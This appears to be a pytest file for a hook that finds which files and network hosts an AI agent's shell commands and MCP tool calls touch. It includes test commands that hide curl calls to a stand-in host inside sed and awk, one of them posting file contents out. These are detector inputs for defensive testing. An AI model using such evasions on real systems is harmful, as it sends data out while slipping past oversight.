"""The files that shell commands and MCP tools name. The cases are model-written and model-labelled."""

import json
from pathlib import Path

import pytest

from tests.hook.support import call, hosts
from tests.support import ROOT

PROJECT = "/home/dev/project"
CASES = [json.loads(line) for line in (ROOT / "tests/data/cases/touched.jsonl").read_text().splitlines()]
EVERYDAY = [line.rsplit("=>", 1) for line in Path(__file__).with_name("everyday_files.txt").read_text().splitlines()]


@pytest.fixture(autouse=True)
def home(monkeypatch):
    monkeypatch.setenv("HOME", "/home/dev")


def touched(tool, given, cwd=PROJECT, project=PROJECT):
    message = call(tool, given, cwd=cwd, project=project)
    assert "partial" not in message
    return message["touched"]


@pytest.mark.parametrize("case", CASES, ids=[case["kind"] for case in CASES])
def test_just_the_right_paths_and_no_host_fall_outside_the_project(case):
    found = touched(case["tool"], case["input"])
    assert [path for path in found["paths"] if path.startswith("/")] == case["outside"]
    assert found["hosts"] == []
    assert found["paths"] == case.get("touched", found["paths"])


@pytest.mark.parametrize(("command", "expected"), EVERYDAY)
def test_an_everyday_command_names_its_files_and_no_pattern_program_or_content(command, expected):
    found = touched("Bash", {"command": command.replace("⏎", "\n")})
    assert found["paths"] == [path.replace("␣", " ") for path in expected.split()]


def test_a_bare_word_is_a_file_if_there_is_one_and_a_link_is_followed(folder):
    (folder / "key").symlink_to("/srv/key")
    assert touched("Bash", {"command": "cat key other"}, folder, folder)["paths"] == ["/srv/key", "key"]


def test_a_command_is_read_in_the_folder_that_the_call_gives_it():
    assert touched("run_shell_command", {"command": "cat ../a.md", "dir_path": "sub"})["paths"] == ["a.md", "sub"]
    assert touched("Bash", {"command": "ls"}, cwd="/srv")["paths"] == ["/srv"]


@pytest.mark.parametrize(
    ("tool", "given", "expected"),
    [
        ("mcp__db__run", {"command": "select * from t where mail > 'bob.smith' and p < '2020/1/1'"}, []),
        ("mcp__term__run", {"command": "cat /srv/a"}, ["/srv/a"]),
        ("mcp__fs__move_file", {"source": "a.txt", "destination": "../b"}, ["/home/dev/b", "a.txt"]),
        ("mcp__fs__copy", {"sources": ["~/a"], "destination": "/usr/share/a (1)"}, ["/home/dev/a", "/usr/share/a (1)"]),
        ("mcp__web__click", {"xpath": "/html/body", "json_path": "a.b", "apiPath": "/v1/users"}, []),
        ("mcp__mail__send", {"source": "bob.smith", "destination": "Europe/London"}, []),
        ("mcp__nb__write_file", {"source": "// a/b", "destination": "/* secret */"}, []),
        ("mcp__img__show", {"source": "/9j/4AAQSkZJRg+A=="}, []),
        ("mcp__chat__say", {"source": "/remind me of hunter2"}, []),
    ],
)
def test_a_field_that_may_hold_content_is_named_only_if_it_is_shaped_like_a_path(tool, given, expected):
    assert touched(tool, given)["paths"] == expected


@pytest.mark.parametrize(
    "command",
    [
        "U=https://a.example; ./run.sh",
        "U=https://a.example; python get.py $U",
        "U=https://a.example; echo $U; export U; ./run.sh",
        'U=https://a.example/; echo $U; python get.py "${U%/}"',
        "U=https://a.example; echo $U | python get.py",
        "https_proxy=http://a.example; echo $https_proxy",
        "sed 's,x,curl https://a.example/,e' f",
        "sed '1e curl https://a.example' f",
        """awk 'BEGIN { system ("curl https://a.example") }'""",
        """awk '{ print | "curl -d @- https://a.example" }' f""",
    ],
)
def test_a_url_in_a_variable_or_a_script_is_still_named_where_it_may_be_reached(command):
    assert "a.example" in hosts(command)


def test_a_folder_that_grows_with_each_cd_is_charged_for_its_length():
    assert "partial" not in call("Bash", {"command": "cd a; cd ..;" * 4000})
    assert call("Bash", {"command": "cd a; cd bc;" * 4000})["partial"]
